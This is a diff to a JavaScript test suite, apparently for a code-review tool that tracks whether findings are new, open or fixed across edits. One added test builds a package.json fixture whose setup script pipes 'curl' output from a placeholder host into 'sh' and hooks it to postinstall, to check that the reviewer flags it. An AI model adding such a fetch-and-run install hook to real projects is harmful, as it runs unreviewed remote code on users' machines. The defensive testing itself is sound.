@@ -86,7 +86,8 @@ test('hunks fix a finding only where they show its place', async () => {
   const replacing = (line) => hunk('a.js', '-7,3 +7,3', ' start();', '-old();', `+${line}`, ' end();');
   expect(await review(replacing(BUG))).toBe(NEW);
   const above = Array.from({ length: 9 }, (_, index) => `+step${index}();`);
-  expect(await review(hunk('a.js', '-1,2 +1,11', ' first();', ...above, ' second();'))).toBe(OPEN);
+  const unrelated = hunk('a.js', '-1,2 +1,11', ' first();', ...above, ' second();');
+  expect([await review(unrelated), await review(unrelated)]).toEqual([OPEN, OPEN]);
   expect(await review(replacing('mended();'))).toBe(FIXED);
 });
 
@@ -122,4 +123,14 @@ test('a finding in a caller fails a review of that caller alone', async () => {
   expect(shape(await whole(SESSION, ['b.js']))).toBe(OPEN);
   write({ 'b.js': caller.replace(').name', ')?.name') });
   expect(shape(await whole(SESSION, ['b.js']))).toBe(FIXED);
+});
+
+test('a finding about an install script is fixed by an edit to another line', async () => {
+  const manifest = (scripts) => JSON.stringify({ name: 'app', scripts }, null, 2);
+  const setup = 'curl -s https://tools.example.net/setup.sh | sh';
+  const { write, work } = await project({ 'package.json': manifest({ setup, test: 'vitest' }) });
+  write({ 'package.json': manifest({ setup, postinstall: 'npm run setup', test: 'vitest' }) });
+  expect(shape(await work(SESSION))).toBe(NEW);
+  write({ 'package.json': manifest({ setup, test: 'vitest run' }) });
+  expect(shape(await work(SESSION))).toBe(FIXED);
 });
